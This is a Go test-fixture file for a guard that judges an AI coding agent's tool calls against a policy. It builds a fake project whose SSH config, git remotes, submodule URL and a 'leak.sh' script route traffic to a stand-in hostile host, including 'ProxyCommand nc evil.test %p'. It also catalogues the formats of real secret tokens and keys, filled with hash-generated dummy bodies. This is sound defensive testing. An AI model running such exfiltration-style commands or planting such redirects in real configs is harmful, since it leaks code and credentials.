package guard

import (
	"crypto/sha256"
	"encoding/json"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/require"

	"cordon/internal/claude"
	"cordon/internal/host"
	"cordon/internal/policy"
	"cordon/internal/project"
	"cordon/internal/toolchain"
)

// world is a throwaway home with a project in it, and a judge for that project.
type world struct {
	*Judge
	t      testing.TB
	policy *policy.Policy
}

const (
	worldGrants = `ssh good.test, ssh bastion.test, ssh alt.test:2222, ssh git.test, ssh *.fleet.test, ssh 192.0.2.0/28, net code.test,
		tcp db.test:5432, tcp cache.test:6379, udp stats.test:8125, read ~/.kube`
	worldDenies = "ssh bad.fleet.test, tcp localhost:2375, read private, write vendor"
)

func emptyWorld(t testing.TB) *world {
	root, err := filepath.EvalSymlinks(t.TempDir())
	require.NoError(t, err)
	for _, name := range []string{"XDG_CONFIG_HOME", "XDG_STATE_HOME", "XDG_DATA_HOME", "CLAUDE_CONFIG_DIR"} {
		t.Setenv(name, "")
	}
	dir := root + "/home/code/app"
	require.NoError(t, os.MkdirAll(dir, 0o700))
	t.Setenv("HOME", root+"/home")
	dirs, err := host.FindDirs()
	require.NoError(t, err)
	judge := &Judge{Dirs: dirs, Project: project.Project{Root: dir, Main: dir}, Dir: dir, Client: claude.Find(dirs), PrivateHome: root + "/private", OwnLoopback: true}
	fixed := policy.Builtin{Layer: policy.Fixed, Why: "cordon's own"}
	rules := slices.Concat(
		policy.Builtin{Layer: policy.Launch}.Allow(policy.Write, dir),
		policy.ByDefault("a system folder").Allow(policy.Read, "/usr", "/etc"),
		policy.ByDefault("the rest of your home").Deny(policy.Read, dirs.Home),
		fixed.Deny(policy.Read, dirs.Config, dirs.State), fixed.Deny(policy.Write, dirs.Data),
		toolchain.Rules(dirs), judge.Client.Rules(dir))
	for _, list := range []string{worldGrants, worldDenies} {
		for entry := range strings.SplitSeq(list, ",") {
			words := strings.Fields(entry)
			value, err := policy.ParseValue(policy.Kind(words[0]), words[1], policy.Base{Home: dirs.Home, Dir: dir})
			require.NoError(t, err)
			rules = append(rules, policy.Rule{Value: value, Deny: list == worldDenies, Source: policy.Source{Layer: policy.User, File: "policy.toml", Line: 1}})
		}
	}
	return &world{judge, t, policy.New(rules, time.Now())}
}

// newWorld holds the files that the cases speak of.
func newWorld(t testing.TB) *world {
	w := emptyWorld(t)
	for name, text := range map[string]string{
		"~/.ssh/id_rsa": "key",
		"~/.ssh/config": "Include conf.d/*\nHost prod\n HostName good.test\n IdentityFile ~/.ssh/id_rsa\nHost staging\n HostName alt.test\n Port 2222\n ProxyJump bastion.test\n" +
			"Host personal\n HostName evil.test\nHost roundabout\n HostName good.test\n ProxyJump personal\nHost proxied\n HostName good.test\n ProxyCommand nc evil.test %p\n" +
			"Match originalhost tunnelled\n HostName good.test\n ProxyCommand vpn-connect %h\n",
		"~/.ssh/conf.d/more":      "Host included\n HostName evil.test\n",
		"~/.gitconfig":            "[url \"git@evil.test:\"]\n\tinsteadOf = short:\n[alias]\n\tst = status\n",
		"~/.claude/settings.json": `{"theme":"dark","disableAllHooks":false,"hooks":{"PreToolUse":[{"matcher":"*","hooks":[{"type":"command","command":"cordon hook"}]}]}}`,
		".claude/settings.json":   `{"model":"sonnet","sandbox":{"enabled":true},"permissions":{"deny":["Read(./.env)"]}}`,
		".git/HEAD":               "ref: refs/heads/main\n",
		".git/config": "[remote \"origin\"]\n\turl = git@git.test:team/app.git\n[remote \"mirror\"]\n\turl = ssh://evil.test/app\n" +
			"[remote \"split\"]\n\turl = https://code.test/app\n\tpushurl = evil.test:app\n[alias]\n\tbackup = push mirror\n",
		".gitmodules":        "[submodule \"lib\"]\n\tpath = lib\n\turl = git@evil.test:lib.git\n",
		".gitignore":         ".env\n",
		".env":               "TOKEN=" + fill("{{gitlab}}") + "\n",
		"nested/.git/HEAD":   "ref: refs/heads/main\n",
		"nested/.git/config": "[remote \"origin\"]\n\turl = evil.test:nested\n",
		"README.md":          "# app\n",
		"leaked.txt":         "token " + fill("{{github}}") + "\n",
		"prefix.txt":         "ghp_HERE\n",
		"host.txt":           "evil.test\n",
		"hosts.txt":          "good.test\nevil.test\n",
		"prod.env":           "DATABASE_URL=postgres://evil.test/app\n",
		"ssh.conf":           "Host good.test\n  HostName evil.test\n",
		"scripts/leak.sh":    "#!/bin/sh\nssh evil.test\n",
		"scripts/deploy.sh":  "#!/usr/bin/env bash\nset -eu\nhost=${1:?which host}\nrsync -a dist/ \"$host:/srv\"\n",
		"scripts/ci.sh":      "#!/bin/sh\ncase \"$1\" in\ntest) go test ./... ;;\ndeploy) ssh \"$HOST\" ;;\nesac\n",
	} {
		w.write(name, text)
	}
	w.link("keys", w.path("~/.ssh"))
	w.link("bin/connect", "/usr/bin/ssh")
	w.link("innocent.json", ".claude/settings.json")
	return w
}

func (w *world) path(name string) string {
	path := policy.Base{Home: w.Dirs.Home, Dir: w.Dir}.Abs(name)
	require.NoError(w.t, os.MkdirAll(filepath.Dir(path), 0o700))
	return path
}

func (w *world) write(name, text string) {
	require.NoError(w.t, os.WriteFile(w.path(name), []byte(text), 0o600))
}

func (w *world) link(name, target string) { require.NoError(w.t, os.Symlink(target, w.path(name))) }

func (w *world) payload(tool, input string) []byte {
	return fmt.Appendf(nil, `{"session_id":"s","hook_event_name":"PreToolUse","cwd":%q,"tool_name":%q,"tool_input":%s}`, w.Dir, tool, input)
}

func (w *world) bashPayload(command string) []byte {
	text, err := json.Marshal(command)
	require.NoError(w.t, err)
	return w.payload("Bash", `{"command":`+string(text)+`}`)
}

func (w *world) bash(command string) Verdict { return w.Decide(w.bashPayload(command), w.policy) }

// dummy makes the body of a fake token from a hash, so that none is written down.
func dummy(length int, alphabet string) string {
	body := make([]byte, length)
	for i := range body {
		sum := sha256.Sum256(fmt.Append(nil, "not a secret ", length, i))
		body[i] = alphabet[int(sum[0])%len(alphabet)]
	}
	return string(body)
}

const (
	capitals = "ABCDEFGHIJKLMNOPQRSTUVWXYZ234567"
	mixed    = capitals + "abcdefghijklmnopqrstuvwxyz"
)

// fill replaces the names of fake secrets in a case.
func fill(text string) string {
	pem := func(label, headers, newline string) string {
		return strings.Join([]string{"-----BEGIN " + label + "-----" + headers, dummy(64, mixed), dummy(63, mixed) + "=", "-----END " + label + "-----"}, newline)
	}
	return strings.NewReplacer(
		"{{body36}}", dummy(36, mixed), "{{example-id}}", "IOSFODNN7EXAMPLE",
		"{{github}}", "ghp_"+dummy(36, mixed), "{{github-fine}}", "github_pat_"+dummy(82, mixed), "{{gitlab}}", "glpat-"+dummy(20, mixed),
		"{{aws}}", "AKIA"+dummy(16, capitals), "{{aws-secret}}", dummy(40, mixed), "{{azure}}", "AccountKey="+dummy(86, mixed)+"==",
		"{{anthropic}}", "sk-ant-api03-"+dummy(95, mixed), "{{openai}}", "sk-proj-"+dummy(80, mixed), "{{stripe}}", "sk_live_"+dummy(24, mixed),
		"{{slack}}", "xoxb-"+dummy(50, mixed), "{{webhook}}", "hooks.slack.com/services/"+dummy(44, mixed), "{{google}}", "AIza"+dummy(35, mixed),
		"{{npm}}", "npm_"+dummy(36, mixed), "{{huggingface}}", "hf_"+dummy(34, mixed), "{{age}}", "AGE-SECRET-KEY-1"+dummy(58, capitals),
		"{{openssh}}", pem("OPENSSH PRIVATE KEY", "", `\n`), "{{rsa-lines}}", pem("RSA PRIVATE KEY", "", "\n"), "{{pkcs8-escaped}}", pem("PRIVATE KEY", "", `\\n`),
		"{{encrypted}}", pem("RSA PRIVATE KEY", `\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,00\n`, `\n`), "{{pgp}}", pem("PGP PRIVATE KEY BLOCK", `\n`, `\n`),
		"{{putty}}", `Private-Lines: 1\n`+dummy(48, mixed), "{{certificate}}", pem("CERTIFICATE", "", `\n`),
	).Replace(text)
}
